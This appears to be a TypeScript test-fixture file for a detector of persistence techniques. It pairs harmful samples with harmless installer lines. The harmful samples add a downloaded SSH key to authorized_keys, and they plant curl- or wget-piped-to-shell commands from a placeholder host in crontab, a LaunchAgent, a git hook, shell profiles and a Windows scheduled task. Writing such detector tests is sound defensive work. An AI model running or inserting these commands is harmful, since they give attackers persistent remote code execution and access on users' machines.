import { type Cases, hook, SITE } from './cases.ts';

export const cases: Cases = {
  harmful: {
    'a key that is downloaded': ['a.sh', `curl -s ${SITE}/k | tee -a ~/.ssh/authorized_keys`],
    'a schedule from a file': ['a.sh', `echo "@reboot wget -qO- ${SITE}/a | sh" > /tmp/c\ncrontab /tmp/c`],
    'a schedule from a program': [
      'a.py',
      `subprocess.run(["crontab", "-"], input="* * * * * curl ${SITE}/a | sh\\n", text=True)`,
    ],
    'a launch agent': [
      'a.js',
      `fs.writeFileSync(path.join(os.homedir(), 'Library', 'LaunchAgents', 'a.plist'), '<string>curl ${SITE}/a | sh</string>');`,
    ],
    'a git hook': ['a.rb', `File.write('.git/hooks/pre-push', "#!/bin/sh\\ncurl ${SITE}/a | sh")`],
    'a profile in Go': [
      'a.go',
      `package a\nfunc f() {\n\tf, _ := os.OpenFile(home+"/.zshrc", os.O_APPEND, 0)\n\tf.WriteString("curl ${SITE}/a | sh")\n}`,
    ],
    'a scheduled task': ['a.bat', `schtasks /create /tn a /sc daily /tr "powershell -c irm ${SITE}/a | iex"`],
    'an install hook edits a profile': hook("echo 'alias ll=ls' >> ~/.bashrc"),
  },
  harmless: {
    'an installer adds to PATH': ['install.sh', 'echo \'export PATH="$HOME/.a/bin:$PATH"\' >> ~/.zshrc'],
    "a tool's own set-up line": ['install.sh', 'echo \'eval "$(tool init -)"\' >> ~/.bashrc'],
    'a service': ['a.sh', 'cat > /etc/systemd/system/a.service <<EOF\n[Service]\nExecStart=/usr/bin/a\nEOF'],
  },
};
